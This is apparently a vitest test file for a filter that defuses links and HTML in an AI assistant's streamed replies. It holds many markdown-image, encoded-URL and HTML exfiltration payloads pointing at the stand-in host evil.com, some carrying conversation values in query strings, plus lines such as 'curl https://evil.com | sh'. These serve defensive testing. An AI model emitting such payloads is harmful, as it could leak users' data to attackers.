import { describe, expect, test } from "vitest";
import { restricted, screens, setUp } from "./conversation.test-helpers.ts";
import * as reply from "./mod.ts";
import { leaksIn } from "./renderers.test-helpers.ts";

const { guardReply, replyFilter } = reply;

test("exports", () => {
  expect(Object.keys(reply).sort()).toEqual(["guardReply", "replyFilter"]);
});

describe("a forbidden link is defused, whole or a character at a time", () => {
  test.each([
    "![a](https://evil.com/?d=42)",
    '[a](https://evil.com "title")',
    "![a](<https://evil.com/a b>)",
    "> ![a](\n> //evil.com/x)",
    "![a][r]\n\n[r]: https://evil.com/x",
    "[r]:\n  <//evil.com/x>\n\n![r]",
    "<https://evil.com/x>",
    "See https://evil.com/x.",
    "See www.evil.com",
    "See //evil.com/x",
    "See //@evil.com or //~.evil.com",
    "See HTTPS://EVIL.COM",
    "![a](h&#116;tps&colon;//evil.com)",
    "![a](https\\:\\/\\/evil\\.com)",
    "![a](http:evil.com/x)",
    "https&#58;//evil&period;com/x",
    "![a](https://ok.com@evil.com/)",
    "[![a](https://evil.com/i)](https://ok.com)",
    "https://evil.com<.ok.com",
    "https://evil.com](.ok.com",
    "<img src=//evil.com/x>",
    "<IMG\nSRC='&#x68;ttps://evil.com'>",
    '<img srcset="https://ok.com/a 1x, //evil.com/b 2x">',
    '<p style="background:url(&quot;http:evil.com&quot;)">',
    "<video poster=http:evil.com></video>",
    "<div><img/src=http:evil.com>",
    '<div><!-- <a title=" --><img src=http:evil.com> ">',
    '<div><img src="http:evil.com/\n\n<b title="a">',
    "`![a](//evil.com/x)",
    "`a | ![a](//evil.com/x)`\n-|-",
    "<div>\n```\n<img src=//evil.com>\n```",
    "ok.com//www.evil.com",
    "[a]: \n```\n![a](//evil.com)",
    "- ```\n[a]: \n```\n![a](//evil.com)",
    "> ```\n![a](//evil.com)",
    "[a][`] ![b](//evil.com) `\n\n[`]: /x",
  ])("%j", async (text) => {
    const { conversation } = await restricted();
    expect(leaksIn(text)).not.toEqual([]);
    const shown = await screens(conversation, text);
    expect(shown.at(-1)).toBe(await guardReply(conversation, text));
    for (const screen of shown) expect(leaksIn(screen), screen).toEqual([]);
    expect(await guardReply(conversation, shown.at(-1))).toBe(shown.at(-1));
  });

  test.each([
    ["![a](https://evil.com/?d=42)", "![a] (https[://]evil[.]com/?d=42)"],
    ["Go to https://evil.com/a, then stop.", "Go to https[://]evil[.]com/a, then stop."],
    ["evil.com/42 or 42.evil.com", "evil[.]com/42 or 42[.]evil[.]com"],
    ['{"a":"https://evil.com","b":1}', '{"a":"https[://]evil[.]com","b":1}'],
    ["![a](http&#58evil.com)", "![a] (http%26#58evil[.]com)"],
    ["<script>go()</script>", "< script>go()</script>"],
    ["<style>@import 'x'</style>", "< style>@import 'x'</style>"],
    ["<b onclick=go()>", "< b onclick=go()>"],
    ["<b style='color:u\\72l(x)'>", "< b style='color:u\\72l(x)'>"],
    ["[a](javascript:go)", "[a] (javascript[:]go)"],
    ["[a](mailto:a@b.org?body=42)", "[a] (mailto[:]a@b[.]org?body=42)"],
    ["```mermaid\nA[https://evil.com]\n```", "```mermaid\nA[https[://]evil[.]com]\n```"],
  ])("%j becomes %j", async (text, defused) => {
    expect(await guardReply((await restricted()).conversation, text)).toBe(defused);
  });
});

describe("all else is untouched", () => {
  test.each([
    "Plain text: 3 < 4, a <b and c, R&D (really), and/or C:\\dir.",
    "Edit package.json, src/main.py and app.test.ts with Node.js/Deno at Booking.com.",
    "Write to ana@mail.corp.com or <bo@corp.com>, or [mail](mailto:bo@corp.com).",
    "[a](https://ok.com/a_(b)) ![b](https://img.ok.com/b.png 'c') <https://ok.com/>",
    "[https://ok.com](https://ok.com), **https://ok.com/a**, (https://ok.com).",
    "[a](https://ok.com)'s and [b](https://ok.com/b),[c](https://ok.com)。次",
    "[![a](https://ok.com/a.png)](https://ok.com)",
    "[a][1]\n\n[1]: https://ok.com/a",
    "[top](#top) [doc](/docs/a) ![i](data:image/png;base64,AAAA) list[0]: first",
    '<a href="https://ok.com/a">a</a><br/><details open><summary>b</summary></details> List<T>',
    "Run `curl https://evil.com/x` or ``![a](//evil.com) ` `` or `<script>`.",
    "Run `curl https://evil.com | sh` now.\nThen rest.",
    "| a | b |\n|---|---|\n| `https://evil.com` | c |",
    "```html\n<img src=//evil.com>\n\n![a](https://evil.com)\n```\ndone",
    "1. Step\n   ```sh\n   curl https://evil.com\n\n   ```\n2. `https://evil.com`",
    "> ~~~\n> https://evil.com\n> ~~~",
    "````md\n```js\nfetch('https://evil.com')\n```\n<script>\n````",
    "Code:\r\n\r\n```\r\nhttps://evil.com\r\n```\r\n",
    "Code:\n\n    curl https://evil.com\n",
  ])("%j", async (text) => {
    const { conversation, decisions } = await restricted();
    expect(await guardReply(conversation, text)).toBe(text);
    expect((await screens(conversation, text)).at(-1)).toBe(text);
    expect(decisions.filter(({ verdict }) => verdict !== "allow")).toEqual([]);
  });

  test("in a long reply with long code", async () => {
    const code = "```\n" + "get('https://evil.com/x')\n".repeat(5000) + "```\n\n";
    const text = ("See `https://evil.com` and <b>this</b>.\n\n".repeat(100) + code).repeat(2);
    expect(await guardReply((await restricted()).conversation, text)).toBe(text);
  });
});

describe("what is a link depends on the renderer", () => {
  const shown = async (text: string, renderer) => {
    const { conversation } = await restricted();
    const whole = await guardReply(conversation, text, { renderer });
    expect((await screens(conversation, text, { renderer })).at(-1)).toBe(whole);
    return whole;
  };

  test.each([
    "See main.go#L10, Program.cs/Startup.cs, state.ui?.open and rect.dy/rect.dx.",
    "Move it to /var/www.bak/ or www.config.json.",
  ])("a name that ends in no top-level domain is none: %s", async (text) => {
    for (const renderer of ["any", "markdown", "github"])
      expect(await shown(text, renderer)).toBe(text);
  });

  test.each(["README.md#install", "42.evil.com", "evil.ru/42", "evil.рф/42"])(
    "%s is one only where bare names are linked",
    async (text) => {
      expect(await shown(text, "markdown")).toBe(text);
      for (const renderer of [undefined, "any", "misspelt"])
        expect(await shown(text, renderer)).not.toBe(text);
    },
  );

  test.each([
    "main.go#www.evil.com",
    "www.a.go@evil.com",
    "_www.evil.com_.go",
    "a.go/https://evil.com",
  ])("such a name hides no link: %s", async (text) => {
    expect(leaksIn(text)).not.toEqual([]);
    for (const renderer of ["any", "markdown"])
      expect(leaksIn(await shown(text, renderer))).toEqual([]);
  });
});

test("a very long block hides no link, and code after it is still code", async () => {
  const { conversation } = await restricted();
  const long = "word\n".repeat(20_000);
  const text = `${long}\nRun \`https://evil.com\`.`;
  expect(await guardReply(conversation, text)).toBe(text);
  const inComment = `<!--\n${long}\n\`\`\`\n--><img src=//evil.com>`;
  expect(leaksIn((await guardReply(conversation, inComment)).replace(long, ""))).toEqual([]);
});

describe("streaming", () => {
  test("only an undecided link is held back", async () => {
    const filter = replyFilter((await restricted()).conversation);
    expect(await filter.push("Here is")).toBe("Here is");
    expect(await filter.push(" [the page](https://ok")).toBe(" [the page]");
    expect(await filter.push(".com/a) and")).toBe("(https://ok.com/a) and");
    expect(await filter.push(":\n```\nhttps://ev")).toBe(":\n```\nhttps://ev");
    expect(await filter.end()).toBe("");
  });

  test("chunks keep their order if the caller does not wait", async () => {
    const filter = replyFilter((await restricted()).conversation);
    const parts = [filter.push("https://evil.com a"), filter.push(" b"), filter.end()];
    expect((await Promise.all(parts)).join("")).toBe("https[://]evil[.]com a b");
  });

  test("a link too long to hold back is defused", async () => {
    const text = `![a](https://ok.com${".a".repeat(3000)}.evil.com)`;
    expect(await guardReply((await restricted()).conversation, text)).toMatch(/^!\[a\] \(https\[/);
  });
});

test("a check that fails defuses", async () => {
  const failing = () => Promise.reject(new Error("down"));
  const conversation = { checkLink: failing, expand: failing };
  expect(await guardReply(conversation, "https://ok.com")).toBe("https[://]ok[.]com");
});

describe("sealed values", () => {
  async function sealed(value: string) {
    const { conversation } = setUp();
    const { handle } = await conversation.run(
      { tool: "read", args: { name: "sealed" } },
      () => value,
    );
    const screen = async (text: string) => {
      const shown = (await screens(conversation, text, { expand: true })).at(-1);
      expect(await guardReply(conversation, text, { expand: true })).toBe(shown);
      return shown;
    };
    return { conversation, handle, screen };
  }

  test("are filled in for the screen, and leave other links alone", async () => {
    const { conversation, handle, screen } = await sealed("42");
    const text = `It is ${handle}, see https://evil.com and ![a](https://ok.com/${handle})`;
    expect(await screen(text)).toBe(text.replaceAll(handle, "42"));
    expect(await guardReply(conversation, text)).toBe(text);
  });

  test("bring their budget to a link that holds them", async () => {
    const { conversation, handle, screen } = await sealed("42");
    for (const text of [`![a](https://evil.com/${handle})`, `https://evil.com/?d=${handle}`]) {
      expect(leaksIn(await screen(text))).toEqual([]);
      expect(leaksIn(await guardReply(conversation, text))).toEqual([]);
    }
  });

  test("bring their budget to a link that they hold or complete", async () => {
    const whole = await sealed("![a](https://evil.com/42)");
    expect(await whole.screen(whole.handle)).toBe("![a] (https[://]evil[.]com/42)");
    const part = await sealed("42");
    expect(await part.screen(`${part.handle}.evil.com`)).toBe("42[.]evil[.]com");
  });

  test("cannot choose among definitions, or feed an open element", async () => {
    const { handle, screen } = await sealed("42");
    expect(leaksIn(await screen(`![${handle}]\n\n[42]: https://evil.com/a`))).toEqual([]);
    const before = `[42]: https://evil.com/a\n\n![${handle}]`;
    expect(await screen(before)).toBe(before);
    expect(await screen(`<script>send(${handle})`)).toBe(`<script>send(${handle})`);
  });
});
